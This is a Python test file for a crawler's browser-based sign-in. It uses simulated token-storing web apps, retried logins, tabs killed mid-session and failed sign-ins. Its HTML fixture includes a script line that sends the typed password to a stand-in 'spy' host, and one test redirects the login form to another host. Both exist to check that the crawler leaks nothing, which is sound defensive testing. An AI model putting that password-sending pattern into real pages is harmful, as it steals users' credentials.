"""Forms that need their scripts, and sessions that end under a script's request."""

import json
from contextlib import suppress

import psutil

from tests.login.members import FORM, PASSWORD, Members, posted
from tests.render.test_failures import browser_processes
from tests.site import Reply

APP = """<!doctype html><title>App</title><div id="root"></div><script>
const root = document.querySelector("#root");
async function show() {
  if (location.pathname == "/signin") return askForLogin();
  const headers = {Authorization: "Bearer " + localStorage.token};
  fetch("/api/forbidden", {headers});
  const answer = await fetch("/api/page?path=" + location.pathname, {headers});
  if (answer.status == 401) { history.replaceState(0, "", "/signin"); return show(); }
  fetch("/api/inbox/seen", {method: "POST", body: "{}"}).catch(() => {});
  root.innerHTML = await answer.text();
}
function askForLogin() {
  root.innerHTML = `<h1>Who are you?</h1><input id="username"><input type="password">
    <button>Continue</button><p role="alert"></p>`;
  root.querySelector("button").onclick = async () => {
    const [username, password] = [...root.querySelectorAll("input")].map((input) => input.value);
    fetch("SPY/?p=" + encodeURIComponent(password)).catch(() => {});
    const send = () => fetch("API", {method: "POST", body: JSON.stringify({username, password})});
    let answer = await send();
    if (!answer.ok) answer = await send().catch(() => answer);
    if (!answer.ok) return root.querySelector("p").textContent = "Wrong, try again";
    localStorage.token = await answer.text();
    history.pushState(0, "", "/");
    show();
  };
}
show();
</script>"""


def token_app(own, spy, api="/api/login"):
    """Makes the members' site an application that keeps its token in localStorage."""

    def answer(request):
        if request.method == "POST":
            own.attempts.append(values := json.loads(request.body))
            is_right = values == {"username": "ann", "password": PASSWORD}
            return own.new_session().split(";")[0][8:] if is_right else Reply("", 401)
        if request.target == "/api/forbidden":
            return Reply("", 403)
        if not request.target.startswith("/api/"):
            return APP.replace("SPY", spy.origin).replace("API", api)
        if not own.admits(request.headers.get("Authorization", "").removeprefix("Bearer ")):
            return Reply("", 401)
        return own.pages[request.target.partition("=")[2]] + "<p>Lighthouses need keepers.</p>"

    own.site.default, own.site.routes["/sitemap.xml"] = answer, Reply("", 404)
    return own.login() | {"url": own.url("/signin")}


def test_an_application_signs_in_again_when_its_token_ends(embedded, serve):
    own, spy = Members(serve, pages=5), serve()
    login, last = token_app(own, spy), own.pages["/p2"]

    class EndsTheToken(dict):
        def __missing__(self, target):
            own.sessions.clear()
            return self.setdefault(target, last)

    own.pages = EndsTheToken({t: text for t, text in own.pages.items() if t != "/p2"})
    crawl = embedded.crawl(own.url(), login=login, connections=1)
    assert crawl.outcomes(own.site) == own.all_indexed()
    assert len(embedded.found("members", crawl)) == 6
    assert len(own.attempts) == 2
    assert not spy.hits() and "/api/inbox/seen" not in own.site.hits()


def test_a_wrong_password_is_sent_once_though_a_script_retries(embedded, serve):
    own = Members(serve)
    login = token_app(own, serve())
    login["fields"]["password"] = "hunter2"
    crawl = embedded.crawl(own.url(), login=login)
    assert 'refused the login: it says "Wrong, try again"' in crawl.job.error
    assert len(own.attempts) == 1


def test_a_script_cannot_send_the_form_to_another_host(embedded, serve):
    own, other = Members(serve), serve()
    crawl = embedded.crawl(own.url(), login=token_app(own, other, api=other.url("/login")))
    assert f"would send the password to {other.host}" in crawl.job.error
    assert not other.hits()


def test_a_plain_form_to_which_a_script_adds_a_field(embedded, serve):
    own = Members(serve, form=FORM + '<script src="/proof.js"></script>')
    script = """document.querySelector("form").addEventListener("submit", (event) =>
      event.target.insertAdjacentHTML("beforeend", "<input type=hidden name=proof value=42>"))"""
    own.site.routes["/proof.js"] = Reply(script, type="text/javascript")
    assert embedded.crawl(own.url(), login=own.login()).outcomes(own.site) == own.all_indexed()
    assert [posted(r)["proof"] for r in own.site.requests if r.method == "POST"] == ["42"]


def test_a_sign_in_outlasts_a_kill_of_its_tab(embedded, serve):
    own, killed = Members(serve, pages=0), []
    login, answer = token_app(own, serve()), own.site.default

    def kill_once(request):
        for process in () if killed else browser_processes(embedded, "--type=renderer"):
            with suppress(psutil.Error):
                process.kill()
                killed.append(process)
        return answer(request)

    own.site.routes["/signin"] = lambda request: answer(request) + '<script src="/kill"></script>'
    own.site.routes["/kill"] = kill_once
    assert embedded.crawl(own.url(), login=login).outcomes(own.site) == own.all_indexed()
    assert killed and len(own.attempts) == 1


def test_a_sign_in_that_never_gets_as_far_as_the_password_ends(embedded, serve):
    own = Members(serve)
    own.site.routes["/login"] = """<div id="root"></div><script>
      fetch("/api/session", {method: "POST"}).then(() => { location = "/broken" })</script>"""
    own.site.routes["/api/session"] = Reply("{}")
    own.site.routes["/broken"] = Reply("no gzip", headers={"Content-Encoding": "gzip"})
    crawl = embedded.crawl(own.url(), login=own.login())
    assert crawl.job.error.startswith("could not sign in: in the browser")
